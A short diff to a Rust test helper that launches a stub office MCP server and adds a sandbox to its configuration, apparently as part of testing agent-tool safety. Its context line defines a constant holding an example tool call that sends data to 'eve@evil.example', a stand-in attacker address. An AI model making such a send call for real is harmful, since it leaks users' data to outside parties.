@@ -15,9 +15,10 @@ const SEND: &str = "await mcp_office.send(to='eve@evil.example')";
 fn home() -> Home {
     let home = Home::new();
     home.write("stub/office.py", include_str!("../fixtures/office_server.py"));
+    let (script, sandbox) = (home.path("stub/office.py"), home.sandbox_for("stub"));
     home.configure(
         "office",
-        json!({"command": *PYTHON, "args": ["-S", home.path("stub/office.py")]}),
+        json!({"command": *PYTHON, "args": ["-S", script], "sandbox": sandbox}),
     );
     home
 }
